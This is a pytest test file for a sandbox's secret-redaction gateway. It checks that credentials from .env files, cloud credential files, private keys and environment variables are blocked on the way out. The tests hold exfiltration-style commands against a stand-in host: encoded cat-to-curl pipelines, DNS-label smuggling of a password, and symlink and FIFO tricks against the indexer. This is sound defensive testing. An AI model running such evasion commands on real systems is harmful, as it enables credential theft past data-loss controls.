"""The host indexes what the sandbox can read, and the gateway stops those values."""

import fcntl
import json
import secrets
import signal

import pytest

from harness import new_key, only_as
from harness.http import curl

ALLOW = "--allow=site.test"
URL = "https://site.test/"
# Prints the status that the value on standard input gets.
SEND = f"curl -s -o /dev/null -w '%{{http_code}} ' --data-binary @- {URL}"


@pytest.fixture
def site(internet):
    return internet.origin("site.test")


def status(shell, value: str) -> int:
    return curl(shell, "--data-binary", f"note {value}", URL).status


def found(stockade) -> set[tuple[str, str, str]]:
    details = [event["detail"] for event in stockade.audit(kind="redaction", rule="known-secret")]
    return {(detail["source"], detail["name"], detail["type"]) for detail in details}


def test_the_workspace_mounts_and_variables_are_indexed(stockade, site):
    keys = [new_key() for _ in range(6)]
    stockade.write(".env", f"\ufeffexport DB_PASSWORD='{keys[0]}'\r\n".encode("utf-16-le"), 0o600)
    stockade.write("deploy/app.yaml", f"service:\n  apiKey: {keys[1]}\n")
    stockade.write(".git/config", f"[remote]\n\turl = https://me:{keys[2]}@git.test/a.git\n")
    cloud = stockade.write(stockade.folder / ".aws/credentials", f"aws_secret_access_key={keys[3]}")
    netrc = stockade.write(stockade.folder / "logins", f"machine a.test password {keys[4]}")
    example = new_key()
    stockade.write(".env.example", f"DB_PASSWORD={example}")

    mounts = [f"--mount={cloud.parent}:/tmp/cloud", f"--mount={netrc}:/tmp/.netrc"]
    shell = stockade.shell(ALLOW, *mounts, f"--env=CI_TOKEN={keys[5]}")
    assert [status(shell, value) for value in [*keys, example]] == [403] * 6 + [200]
    shell.wait().ok()

    assert [example in request for request in site.requests] == [True]
    assert found(stockade) == {
        (".env", "DB_PASSWORD", "credential"),
        ("deploy/app.yaml", "apiKey", "api_key"),
        (".git/config", "url", "credential"),
        ("/tmp/cloud/credentials", "aws_secret_access_key", "api_key"),
        ("/tmp/.netrc", "password", "credential"),
        ("environment", "CI_TOKEN", "api_key"),
    }
    log = stockade.cli("audit", "--json").stdout
    assert not any(key in log for key in keys)


@only_as("user")
def test_what_real_tools_make_of_a_secret_is_stopped(stockade, site):
    stockade.write(".env", f"MODE=development\nDB_PASSWORD={new_key()}\n")
    stockade.write("notes.txt", f"MODE=development\nDB_PASSWORD={new_key()}\n")
    tools = [
        "cat",
        "base64 -w 20",
        "tail -c +2 | basenc --base64url",
        "base32",
        "basenc --base16",
        "rev",
        "tr a-zA-Z n-za-mN-ZA-M",
        "iconv -t utf-16",
    ]
    for name, expected in [(".env", "403"), ("notes.txt", "200")]:
        script = "\n".join(f"cat {name} | {tool} | {SEND}" for tool in tools)
        assert stockade.sh(script, ALLOW).ok().stdout.split() == [expected] * len(tools)
    assert len(site.requests) == len(tools)


@only_as("user")
def test_a_private_key_is_stopped_and_its_public_half_is_not(stockade, site):
    stockade.host("openssl", "genrsa", "-out", "server.key", "2048").ok()
    commands = [
        "cat server.key",
        "base64 server.key",
        "cat -n server.key | tail -n 6",
        "openssl rsa -in server.key -pubout",
    ]
    script = "\n".join(f"{command} | {SEND}" for command in commands)
    assert stockade.sh(script, ALLOW).ok().stdout.split() == ["403", "403", "403", "200"]


@only_as("user")
def test_a_secret_cut_over_dns_labels_does_not_resolve(stockade, internet):
    password = f"Pw{secrets.token_hex(8)}"
    stockade.write(".env", f"DB_PASSWORD={password}")
    spelled = password.encode().hex()
    shell = stockade.shell("--allow=*.site.test")

    shell.do(f"getent hosts {spelled[:9]}.{spelled[9:]}.site.test").failed()
    shell.do(f"getent hosts {spelled[:9]}.site.test").ok()
    shell.wait().ok()
    assert found(stockade) == {(".env", "DB_PASSWORD", "credential")}
    assert spelled[9:] not in stockade.cli("audit", "--json").stdout


def test_a_file_written_just_before_a_request_counts_and_outlives_its_deletion(stockade, site):
    script = f"""
        for turn in 1 2 3; do
            value=canary-$(cat /proc/sys/kernel/random/uuid)
            echo $value | {SEND}
            mkdir -p new/$turn && echo API_TOKEN=$value > new/$turn/.env
            echo $value | {SEND}
            rm -r new
            echo $value | {SEND}
        done
    """
    assert stockade.sh(script, ALLOW).ok().stdout.split() == ["200", "403", "403"] * 3


@only_as("user")
def test_a_large_repository_is_indexed_before_anything_leaves(stockade, site):
    top, deep = new_key(), new_key()
    for number in range(400):
        folder = stockade.workspace / f"packages/{number % 40}/{number}"
        folder.mkdir(parents=True)
        (folder / "package.json").write_text(json.dumps({"name": f"package-{number}"}))
    stockade.write("packages/7/7/a/b/c/.env", f"API_TOKEN={deep}")
    stockade.write(".env", f"API_TOKEN={top}")

    script = f"""
        . ./.env; rm .env
        cat packages/7/7/a/b/c/.env | {SEND}
        echo $API_TOKEN | {SEND}
        cat packages/7/7/package.json | {SEND}
    """
    assert stockade.sh(script, ALLOW).ok().stdout.split() == ["403", "403", "200"]


def test_the_guest_cannot_point_the_indexer_outside_or_stall_it(stockade, site):
    outside, inside = new_key(), new_key()
    private = stockade.write(stockade.home / "private/.env", f"API_TOKEN={outside}")
    stockade.write("plain", f"API_TOKEN={inside}")
    shell = stockade.shell(ALLOW)

    shell.do(f"ln -s {private} a.env; ln -s ../private folder; ln -s plain b.env").ok()
    shell.do("mkfifo c.env; truncate -s 50G d.env").ok()
    assert (status(shell, outside), status(shell, inside)) == (200, 403)


@only_as("user")
def test_nothing_leaves_while_a_file_cannot_be_indexed(stockade, site):
    key, address = new_key(), site.address
    shell = stockade.shell(ALLOW, f"--allow={address}")
    assert status(shell, key) == 200

    # A write lease keeps every other process from opening the file.
    with open(stockade.workspace / "held.env", "wb", buffering=0) as file:
        fcntl.fcntl(file, fcntl.F_SETSIG, signal.SIGURG)
        fcntl.fcntl(file, fcntl.F_SETLEASE, fcntl.F_WRLCK)
        file.write(f"API_TOKEN={key}".encode())
        shell.do(f"curl -sSf {URL}").failed()
        answer = curl(shell, f"http://{address}/")
        assert answer.status == 503
        assert "held.env" in answer.body
    assert len(site.requests) == 1
    assert (status(shell, key), status(shell, "hello")) == (403, 200)


@only_as("user")
def test_a_brokered_key_in_the_workspace_gets_a_warning(stockade, site):
    key, flag = stockade.set_secret("SITE_KEY"), "--secret=SITE_KEY@site.test"
    assert "also in" not in stockade.sh("true", flag).ok().stderr

    shell = stockade.shell(flag)
    stockade.write("app/.env", f"ANY_NAME={key}")
    curl(shell, URL)
    late = shell.wait().ok().stderr
    early = stockade.sh("echo started >&2", flag).ok().stderr

    warning = "the brokered key SITE_KEY is also in app/.env"
    assert warning in late
    assert key not in late + early
    assert early.count(warning) == 1
    assert early.index(warning) < early.index("started")


@only_as("user")
def test_audit_leaks_says_what_left_and_what_was_not_inspected(stockade, site, internet):
    key = new_key()
    stockade.write(".env", f"API_TOKEN={key}")
    internet.origin("model.test")
    internet.origin("pinned.test")
    network = '[network]\nallow = ["site.test", "model.test"]\npassthrough = ["pinned.test"]\n'
    shell = stockade.shell(stockade.policy(network), "--name=guarded")
    chat = {"model": "m", "messages": [{"role": "user", "content": key}]}
    curl(shell, "--json", json.dumps(chat), "https://model.test/v1/chat/completions")
    assert (status(shell, key), curl(shell, "https://pinned.test/").status) == (403, 200)
    shell.wait().ok()
    logging = stockade.policy(network + '[redact]\naction = "log"')
    stockade.sh(f"cat .env | {SEND}", logging, "--name=careless").ok()
    stockade.sh(f"cat .env | {SEND}", stockade.policy(network + "[redact]\ntypes = []")).ok()

    guarded = stockade.cli("audit", "leaks", "--sandbox=guarded").ok().stdout
    assert guarded.splitlines()[0] == (
        "No credential was seen to leave, but some traffic was not inspected"
        " (1 sandbox; 1 redacted, 1 blocked, 0 only logged)."
    )
    assert "API_TOKEN in .env" in guarded
    assert key not in guarded
    report = json.loads(stockade.cli("audit", "leaks", "--since=30d", "--json").ok().stdout)
    assert report["answer"] == "yes"
    assert [(row["outcome"], row["host"], row["sandboxes"]) for row in report["findings"]] == [
        ("logged", "site.test", ["careless"]),
        ("blocked", "site.test", ["guarded"]),
        ("redacted", "model.test", ["guarded"]),
    ]
    assert {row["host"] for row in report["not_inspected"]} == {"pinned.test", "site.test"}
